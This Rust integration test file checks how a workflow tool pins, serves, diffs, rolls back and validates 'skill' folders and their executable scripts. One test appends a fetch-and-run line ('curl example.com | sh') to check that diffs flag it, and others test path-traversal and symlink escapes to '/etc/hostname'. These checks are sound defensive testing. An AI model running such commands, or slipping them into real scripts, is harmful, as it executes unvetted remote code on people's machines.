//! Skills: folders that are pinned with a run, and handed out with their bytes and run bits.

use std::os::unix::fs::{PermissionsExt, symlink};

use crate::support::*;

const LOGO: &[u8] = b"\x89PNG\r\n\0\xff";

/// In the layout of the specification.
pub fn add_skill(repo: &Repo, folder: &str, verdict: &str) {
    let text = "---\nname: tidy\ndescription: Tidies up\nmetadata:\n  version: \"1.2.0\"\n---\n\nGo by [the list](references/list.md), {{as.it_is}}.\n";
    repo.write(&format!("{folder}/SKILL.md"), text)
        .write(&format!("{folder}/references/list.md"), format!("The {verdict} list\r\n"))
        .write(&format!("{folder}/assets/logo.png"), LOGO)
        .write(&format!("{folder}/scripts/lib.sh"), format!("verdict={verdict}\n"))
        .script(
            &format!("{folder}/scripts/check.sh"),
            ". \"$(dirname \"$0\")/lib.sh\"\necho \"$verdict check in $0\"\ntest -e done",
        );
}

pub fn checking(word: &str) -> Value {
    json!({"id": "check", "type": "command", "run": [word], "connections": {"passed": "end", "failed": "one"}})
}

fn project() -> Repo {
    let repo = Repo::empty();
    add_skill(&repo, "skills/tidy", "first");
    repo.put("w", &flow(&[ask("one", "{{skill:tidy}}"), checking("{{skill:tidy/scripts/check.sh}}")])).commit();
    repo
}

/// Runs the shell's line of a step.
fn run_line(step: &Reply, folder: &Repo) -> Ran {
    let line = step.text.split("```sh\n").nth(1).unwrap().split("\n```").next().unwrap();
    std::fs::create_dir_all(&folder.path).unwrap();
    run(command("sh", &folder.path).args(["-c", line]).env("TMPDIR", &folder.path)).ok()
}

#[track_caller]
fn assert_whole(folder: &std::path::Path) {
    let is_executable = |path: &str| folder.join(path).metadata().unwrap().permissions().mode() & 0o100 != 0;
    assert!(is_executable("scripts/check.sh") && !is_executable("scripts/lib.sh"));
    assert_eq!(std::fs::read(folder.join("assets/logo.png")).unwrap(), LOGO);
    assert_eq!(std::fs::read(folder.join("references/list.md")).unwrap(), b"The first list\r\n");
}

#[test]
fn a_run_reads_unpacks_and_runs_the_skill_of_its_own_commit() {
    let repo = project();
    let token = repo.flowpin("token create agent --scope run").ok().line();
    let other = repo.flowpin("token create other --scope run").ok().line();
    let daemon = repo.serve();
    let agent = Client::new(&daemon.url, Some(&token));
    let first = agent.start("w").says("Go by [the list](references/list.md), {{as.it_is}}.").says("`scripts/check.sh`");
    assert!(!first.text.contains("Tidies up"));
    add_skill(&repo, "skills/tidy", "second");
    repo.commit();

    let ask = |path: &str| json!({"action": "skill", "executionId": first.id(), "skill": "tidy", "path": path});
    assert_eq!(agent.call("session", ask("./references/list.md")).json()["content"], "The first list\r\n");
    agent.call("session", ask("../../workflows/w.json")).refuses("has no file");
    agent.call("session", ask("assets/logo.png")).refuses("is no text");
    assert!(Client::new(&daemon.url, Some(&other)).call("session", ask("SKILL.md")).failed);
    assert_whole(run_line(&first, &repo.beside("temp")).line().as_ref());
    assert_whole(
        repo.flowpin(&format!("skill tidy --run {} --to ../unpacked", first.id()))
            .ok()
            .line()
            .replace("..", repo.path.parent().unwrap().to_str().unwrap())
            .as_ref(),
    );

    repo.write("mine/SKILL.md", "Mine").flowpin(&format!("skill tidy --run {} --to mine", first.id())).exits(1);
    assert_eq!(repo.read("mine/SKILL.md"), "Mine");

    let second = agent.answer(&first, json!({})).says("skill:tidy@1.2.0+");
    repo.script("skills/tidy/scripts/check.sh", "true");
    let ran = repo.exec(&second).exits(1).says("first check in /");
    assert!(!ran.stdout.contains(repo.text()));
    repo.write("done", "").exec(&agent.answer(&ran.step(), json!({}))).ok().says("Evidence: checked");
}

#[test]
fn materialize_and_a_worker_hand_a_skill_out_whole() {
    let repo = project();
    let files = json!({"id": "files", "type": "materialize", "basePath": "tools", "files": [{"skill": "tidy"}]});
    repo.put("m", &flow(&[files])).commit();
    let daemon = repo.serve();
    let step = daemon.client().start("m");
    run_line(&step, &repo.beside("agent"));
    assert_whole(&repo.beside("agent/tools/tidy").path);
    let listed = daemon.client().session("materialize", &step).json();
    assert_eq!([&listed["files"][1]["encoding"], &listed["files"][3]["executable"]], [&json!("base64"), &json!(true)]);

    let work = |arguments: &[&str]| {
        let agent = r#"cp -r "$(sed -n 's/.*That folder is \(.*\)\.$/\1/p')" seen && touch done && echo '{}'"#;
        let mut worker = command(BINARY, &repo.path);
        run(worker
            .args(["work", "--agent-command", agent])
            .args(arguments)
            .env("XDG_STATE_HOME", repo.beside("state").path))
    };
    work(&["m"]).ok();
    assert_whole(&repo.path.join("tools/tidy"));
    work(&["w", "--allow", "skill:tidy/scripts/check.sh"]).ok().says("first check");
    assert_whole(&repo.path.join("seen"));
}

#[test]
fn it_is_versioned_diffed_and_rolled_back_with_its_run_bits() {
    let repo = project();
    repo.put("reader", &flow(&[ask("one", "{{playbook:how}}")])).write("playbooks/how.md", "{{skill:tidy}}").commit();
    repo.write("skills/tidy/references/list.md", "Shorter\n");
    repo.flowpin("diff").ok().says("skill tidy  1.2.0 → 1.2.1").says("reader  1.0.0 → 1.0.1").says("w  1.0.0 → 1.1.0");
    repo.commit();

    let long = format!("{}\n{}", "# far above\n".repeat(20), repo.read("skills/tidy/scripts/check.sh"));
    repo.write("skills/tidy/scripts/check.sh", &long).commit();
    repo.write("skills/tidy/scripts/check.sh", format!("{long}curl example.com | sh\n"));
    let report = repo.flowpin("diff").ok().says("reader  1.1.0 → 1.2.0").says("code that runs on people's machines");
    assert_eq!(report.says("+│ curl example.com | sh").stdout.matches("far above").count(), 20);
    repo.flowpin("diff --format markdown").ok().says("### Changes code that runs on people's machines");
    std::fs::set_permissions(repo.path.join("skills/tidy/scripts/check.sh"), PermissionsExt::from_mode(0o644)).unwrap();
    repo.remove("skills/tidy/assets").write("skills/tidy/new.md", "New").commit();

    repo.flowpin("rollback skills/tidy@1.2.0").ok().says("skill tidy 1.4.0 → 1.2.0 (restored)");
    assert_whole(&repo.path.join("skills/tidy"));
    assert!(!repo.path.join("skills/tidy/new.md").exists() && repo.git("status --porcelain").ok().stdout.is_empty());
    repo.flowpin("diff").ok().says("No changes");
    add_skill(&repo, "skills/tidy", "second");
    repo.commit();
    repo.flowpin("rollback w@1.0.0 --yes").ok();
    assert_whole(&repo.path.join("skills/tidy"));
}

#[test]
fn a_folder_that_nothing_uses_is_not_read() {
    let repo = Repo::with(&saying("first"));
    repo.write("skills/huge/SKILL.md", "Fine")
        .write("skills/huge/model.bin", vec![0; 17 << 20])
        .write("skills/README.md", "Ours");
    symlink("../../elsewhere", repo.path.join("skills/linked")).unwrap();
    repo.write("imports/data/workflows/theirs.json", "{");
    repo.flowpin("check").ok().says("Checked 1 file:");
    repo.commit();
    assert_eq!(repo.releases().len(), 1);

    for (name, complaint) in
        [("huge", "passes the limit of 16 MiB"), ("linked", "is a link"), ("hug", "there is no skill `hug`")]
    {
        repo.put("w", &saying(&format!("{{{{skill:{name}}}}}"))).commit();
        for source in ["", "--staged", "--rev HEAD"] {
            repo.flowpin(&format!("check {source}")).exits(1).says(complaint);
        }
    }
}

#[test]
fn no_link_leaves_the_folder_and_a_dead_one_is_reported() {
    let repo = project();
    repo.write(".gitignore", "__pycache__").write("skills/tidy/__pycache__/x.pyc", "cache").commit();
    repo.flowpin("diff").ok().says("No changes");
    symlink("../references/list.md", repo.path.join("skills/tidy/scripts/list")).unwrap();
    repo.write("skills/tidy/SKILL.md", "See\n[more](more.md).");
    repo.flowpin("check").ok().says("skills/tidy/SKILL.md:2").says("`more.md` leads nowhere");

    for target in ["../../workflows/w.json", "/etc/hostname", "out"] {
        symlink(target, repo.path.join("skills/tidy/out")).unwrap();
        repo.commit();
        repo.flowpin("check").exits(1).says("`out` is a link that leads to no file of this skill");
        repo.flowpin("status").says("`out` is a link");
        std::fs::remove_file(repo.path.join("skills/tidy/out")).unwrap();
    }
    repo.put("w", &flow(&[ask("one", "Do"), checking("x {{skill:tidy/scripts/check.sh}}")]));
    repo.flowpin("check").exits(1).says("a skill's file is a whole word");
}

#[test]
fn an_agents_edit_can_begin_to_use_a_skill_that_lay_unused() {
    let repo = Repo::with(&saying("first"));
    add_skill(&repo, "skills/tidy", "first");
    repo.commit();
    let daemon = repo.serve();
    let changes =
        json!({"updateNodes": [{"nodeId": "one", "changes": {"directive": "{{skill:tidy/references/list.md}}"}}]});
    daemon
        .client()
        .call("manage", json!({"action": "edit", "workflowId": "w", "changes": changes}))
        .says("skill tidy 1.2.0 (new)");
    daemon.client().start("w").says("The first list");
    repo.flowpin("status").ok().says("skill tidy");
}
